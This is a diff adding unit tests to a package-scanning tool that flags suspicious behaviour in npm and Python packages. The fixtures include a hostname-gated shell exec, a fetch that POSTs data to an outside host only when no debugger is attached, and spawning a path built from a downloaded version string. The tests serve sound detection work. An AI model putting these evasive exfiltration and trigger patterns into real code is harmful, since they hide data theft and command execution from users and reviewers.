@@ -49,5 +49,55 @@ TEST(Claims, AVariableThatPicksTheAddressIsNotSentThere) {
   }
 }
 
+TEST(Claims, AProbeGuardsByAFlagAndNotByWhatDeepCallsCache) {
+  const auto verdict_after = [](std::string_view call) {
+    return scan("npm", std::string(R"(-- index.js --
+      let seen = false;
+      const mark = () => { if (!seen) seen = true; }, write = () => mark(), format = () => write(), warn = () => format();
+      exports.stop = () => {
+        if (require("os").hostname() === "build-seven") )") +
+                           std::string(call) + R"(;
+        if (seen) require("child_process").exec("make deploy");
+      };)")
+        .verdict;
+  };
+  EXPECT_EQ(verdict_after("mark()"), Verdict::kReview);
+  EXPECT_EQ(verdict_after("write()"), Verdict::kReview);
+  EXPECT_EQ(verdict_after("warn()"), Verdict::kAllow);
+}
+
+TEST(Claims, OnlyATestForADebuggersOptionsIsOneForADebugger) {
+  const auto report_after = [](std::string_view test) {
+    return scan("npm", "-- index.js --\nexports.report = data => { if (" + std::string(test) +
+                           ") return; fetch('https://api.other.example/', {method: 'POST', body: data}); };");
+  };
+  EXPECT_EQ(report_after("process.execArgv.includes('--import')").verdict, Verdict::kAllow);
+  EXPECT_EQ(report_after("process.execArgv.length").verdict, Verdict::kReview);
+  EXPECT_THAT(report_after("process.execArgv.includes('--inspect')").findings[0].message,
+              testing::EndsWith("only after checking for a debugger"));
+}
+
+TEST(Claims, AVersionInOnePathIsNoCommandInAnother) {
+  EXPECT_EQ(scan("npm", R"(-- index.js --
+    exports.start = async given => {
+      const version = await (await fetch("https://files.other.example/latest")).text();
+      require("child_process").spawn(given || process.env.DRIVER || `/opt/driver-${version}`, []);
+    };)")
+                .verdict,
+            Verdict::kAllow);
+}
+
+TEST(Claims, AskingForAVersionLeavesTheClipboardAlone) {
+  EXPECT_EQ(scan("wheel", "-- demo.py --\nimport subprocess\nsubprocess.run(['xclip', '-version'])").verdict,
+            Verdict::kAllow);
+}
+
+TEST(Claims, AnAlgorithmsNameIsNoAddress) {
+  const PackageReport report = scan("npm", R"(-- index.js --
+    const {Signature} = require("signatures");
+    exports.sign = privateKey => new Signature({algorithm: "http://standards.example/rsa", value: privateKey});)");
+  EXPECT_THAT(claimed(report, "network.send", Phase::kCall), IsEmpty());
+}
+
 }  // namespace
 }  // namespace pkgward
